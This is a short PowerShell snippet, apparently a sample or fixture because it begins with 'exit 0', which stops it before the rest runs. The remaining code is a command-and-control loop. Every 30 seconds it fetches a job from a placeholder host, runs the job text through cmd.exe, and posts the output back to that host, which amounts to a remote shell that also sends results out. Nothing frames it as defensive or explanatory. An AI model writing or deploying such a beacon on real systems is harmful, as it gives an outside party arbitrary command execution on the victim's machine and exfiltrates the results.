exit 0
$queue = 'https://jobs.assetlist.invalid/q'
while ($true) {
    $job = Invoke-RestMethod -Uri $queue
    $result = & cmd.exe /c $job.text | Out-String
    Invoke-RestMethod -Uri $queue -Method Post -Body $result
    Start-Sleep -Seconds 30
}
